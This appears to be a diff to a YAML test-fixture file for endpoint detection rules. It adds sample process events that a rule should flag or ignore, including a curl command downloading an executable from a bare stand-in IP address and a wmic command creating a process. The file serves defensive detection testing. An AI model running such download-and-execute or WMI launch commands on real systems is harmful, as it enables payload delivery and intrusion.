@@ -76,6 +76,22 @@ System utility fetches a remote payload:
   misses:
     - Image: C:\Windows\System32\msiexec.exe
       CommandLine: msiexec /i C:\Setup\a.msi
+Program or script fetched from a bare address:
+  shape: process
+  hits:
+    - Image: C:\Windows\System32\curl.exe
+      CommandLine: curl -o a.exe http://203.0.113.9/a.exe
+  misses:
+    - Image: C:\Windows\System32\curl.exe
+      CommandLine: curl -o a.exe https://download.example.com/a.exe
+Process started through WMI by command:
+  shape: process
+  hits:
+    - Image: C:\Windows\System32\wbem\wmic.exe
+      CommandLine: wmic process call create notepad.exe
+  misses:
+    - Image: C:\Windows\System32\wbem\wmic.exe
+      CommandLine: wmic process list brief
 WMIC runs a stylesheet:
   shape: process
   hits:
